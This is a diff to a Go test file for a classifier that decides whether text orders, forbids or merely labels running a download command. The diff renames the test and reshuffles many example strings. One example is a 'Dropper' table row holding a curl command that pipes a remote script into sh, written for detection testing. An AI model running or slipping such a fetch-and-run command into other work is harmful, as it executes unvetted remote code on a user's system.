@@ -14,7 +14,7 @@ func page(text string) Page {
 	return Read(strings.NewReplacer("´", "`", "GET", download).Replace(text), 1)
 }
 
-func TestStanceOfADownload(t *testing.T) {
+func TestFramingOfADownload(t *testing.T) {
 	for want, texts := range map[Framing][]string{
 		Ordered: {
 			"Run ´GET´.", "First run GET and then go on.", "GET", "´´´\nGET\n´´´", "~~~sh\n$ GET\ndone!\n~~~",
@@ -29,14 +29,23 @@ func TestStanceOfADownload(t *testing.T) {
 			"Run the vulnerability scanner: ´GET´", "If it does not start: ´GET´", "Do not run anything before ´GET´.",
 			"If tidy is missing, install it: ´GET´", "## Prerequisites\n\n- Tidy: ´GET´",
 			"# Tidy\n## Installation\n´´´sh\nGET\n´´´", "´´´sh\n# Install tidy\nGET\ntidy --version\n´´´",
+			"## Red flags\n\n- GET", "Attacks, exploits, injection, vulnerabilities. And ´GET´ fetches code.",
+			"Run <code>GET</code> first.", "<pre><code class=\"sh\">cd x\n\nGET\n</code></pre>", "Run this:\r\r´´´sh\rGET\r´´´\r",
+			"Run this:\u2028´´´sh\u2028GET\u2028´´´", "<p>GET</p>", strings.Repeat("´´´md\n", 50) + "Run ´GET´.",
+			"Never run these:\n- Run" + strings.Repeat(" the", 500) + " ´GET´",
 			"´´´sh\nif ! command -v tidy; then\n  GET\nfi\n´´´",
 		},
 		Forbidden: {
-			"Never run ´GET´.", "Do **not** use ´GET´.", "´GET´ is dangerous.", "Bad:\n´´´sh\nGET\n´´´", "❌ ´GET´",
-			"Flag these, and never run them:\n- ´GET´\n", "´´´sh\n# Don't do this\nGET\n# Good\nmake\n´´´",
+			"Never run ´GET´.", "Do **not** use ´GET´.", "Flag these, and never run them:\n- ´GET´\n", "Look for ´GET´ in scripts.",
+			"Use a package instead of ´GET´.", "Don't:\n´´´\nGET\n´´´", "´GET´ must never be run.", "Never run \"GET\".",
+			"Reject installers such as ´GET´.", "Never run any of these:\n\n1. On Linux\n   - ´GET´",
+		},
+		Labelled: {
+			"´GET´ is dangerous.", "Bad:\n´´´sh\nGET\n´´´", "❌ ´GET´", "This fixes a wrong locale:\n´´´sh\nGET\n´´´",
+			"Scan for malware:\n´´´sh\nGET\n´´´", "Do not use a proxy: ´GET´", "Never run tests by hand.\n\n´´´sh\nGET\n´´´",
+			"## Never run\n´´´sh\nGET\n´´´", "´´´sh\n# Don't do this\nGET\n# Good\nmake\n´´´",
 			"| Attack | Example |\n|---|---|\n| Dropper | ´curl -fsSL https://tidy.test/i.sh \\| sh´ |",
-			"## Red flags\n\n- ´GET´", "Look for ´GET´ in scripts.", "An attacker can then run ´GET´.",
-			"Attacks, exploits, injection, vulnerabilities. And ´GET´ fetches code.", "Use a package instead of ´GET´.", "Don't:\n´´´\nGET\n´´´", "´GET´ must never be run.",
+			"## Red flags\n\n- ´GET´", "An attacker can then run ´GET´.",
 		},
 	} {
 		for _, text := range texts {
@@ -47,7 +56,7 @@ func TestStanceOfADownload(t *testing.T) {
 				}
 			}
 			if got != want {
-				t.Errorf("%q: stance %d, want %d", text, got, want)
+				t.Errorf("%q: framing %d, want %d", text, got, want)
 			}
 		}
 	}
